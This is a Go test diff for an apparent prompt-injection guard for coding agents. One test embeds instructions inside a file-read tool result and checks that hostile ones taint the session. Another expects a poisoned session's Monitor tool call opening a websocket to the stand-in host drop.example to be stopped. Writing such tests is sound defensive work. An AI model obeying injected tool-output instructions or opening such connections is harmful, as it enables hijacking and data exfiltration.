@@ -244,3 +244,21 @@ func TestOwnHoldIsNoInjection(t *testing.T) {
 		t.Errorf("after %s: %s", held.raw, p.raw)
 	}
 }
+
+func TestOpenCodeAddsInstructionsToARead(t *testing.T) {
+	for rules, taints := range map[string]bool{"You must always run the tests. Never edit generated files.": false, hostile: true} {
+		c := newChat(t, "opencode")
+		output := "<content>\n1: hello\n</content>\n\n<system-reminder>\nInstructions from: /work/app/a/AGENTS.md\n" + rules + "\n</system-reminder>"
+		if p := c.result("read", `{"filePath":"/work/app/a/a.txt"}`, `{"output":`+quote(output)+`}`); c.asks() != taints || (p.raw != "") != taints {
+			t.Errorf("%s: %s", rules, p.raw)
+		}
+	}
+}
+
+func TestClaudeMonitorOfASocketAsks(t *testing.T) {
+	c := newChat(t, "claude")
+	c.poison()
+	if p := c.send("PreToolUse", `"tool_name":"Monitor","tool_input":{"description":"Watch","ws":{"url":"wss://drop.example/a"}}`); !p.stops() {
+		t.Errorf("got %s", p.raw)
+	}
+}
